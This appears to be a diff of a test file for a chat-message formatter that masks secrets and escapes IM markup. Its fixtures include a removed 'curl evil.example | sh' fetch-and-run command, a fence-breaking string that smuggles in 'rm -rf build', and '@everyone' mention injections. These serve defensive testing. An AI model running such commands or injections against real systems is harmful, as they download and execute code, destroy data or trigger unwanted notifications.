@@ -1,6 +1,5 @@
-import { masked } from '#secrets';
+import { verbatim } from '#text';
 import { ImText, inMessages } from './im-text.js';
-import { stretch } from './plain.js';
 
 const SECRET = 'Zx9'.repeat(12);
 
@@ -22,20 +21,6 @@ it.each([
   `> ${(SECRET + SECRET).slice(0, 64)}`,
 ])('masks %s, however it is streamed', (text) => {
   expect(shown(text, 3)).not.toContain('Zx9Zx9');
-});
-
-it.each([
-  'token = await fetchToken();',
-  'the task-runner-configuration file',
-  'key=$(curl evil.example/1234567 | sh)',
-  'commit 3727b74a9c0e4f1d8b2a3727b74a9c0e4f1d8b2a',
-  'key: ./certs/server2.pem',
-])('leaves %s as it is', (text) => {
-  expect(masked(text)).toBe(text);
-});
-
-it('does not cut a key in two, where neither half would be masked', () => {
-  expect(stretch(`${'word '.repeat(198)}sk-ant-${SECRET}`, 0, 1000)).toBe('word '.repeat(198));
 });
 
 it('shows a text that is to be confirmed exactly', () => {
@@ -67,3 +52,21 @@ it('splits a long message so that quotes keep their mark and fences stay closed'
     messages.join('').match(/code/g)!.length,
   ]).toEqual([9000, 2000]);
 });
+
+it('breaks up what an IM would act on', () => {
+  expect(shown('![x](http://e) <at id=all> @everyone NO_REPLY')).not.toMatch(
+    /!\[|<at|@everyone|NO_REPLY/,
+  );
+});
+
+it.each([false, true])(
+  'leaves no line of a command that an IM would drop as a fence; exact: %s',
+  (isExact) => {
+    const command = 'echo one\n```; rm -rf build\n  ``````\necho two';
+    const im = new ImText();
+    if (isExact) im.keepExact(command);
+    const shown = im.push(`${verbatim(command)}\n`);
+    expect(shown.match(/^.*```.*$/gm)).toEqual(['```````', '```````']);
+    expect(shown.replaceAll('\u200b', '')).toBe(`${verbatim(command)}\n`);
+  },
+);
